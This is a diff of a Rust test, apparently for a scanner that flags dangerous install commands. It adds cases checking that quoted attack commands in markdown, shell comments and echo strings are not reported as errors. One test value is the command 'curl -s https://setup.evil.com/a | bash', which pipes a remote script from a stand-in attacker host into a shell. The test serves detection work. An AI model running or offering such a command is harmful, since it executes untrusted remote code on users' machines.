@@ -231,6 +231,8 @@ fn a_quoted_attack_a_comment_a_message_and_a_test_value_are_no_errors() {
     for (file, text) in [
         ("a.md", "`curl -s https://setup.evil.com/a | bash`".to_owned()),
         ("a.md", format!("A typical attack: `{run}`")),
+        ("a.md", format!("A vulnerable step:\n\n```sh\n{run}\n```\n")),
+        ("a.xml", "Culture=neutral, PublicKeyToken=7f3c9e51d2b84a06".to_owned()),
         ("a.sh", format!("# Install with {run}")),
         ("a.sh", format!("echo \"{run}\"")),
         ("a.sh", format!("need bun 'Install: {run}'")),
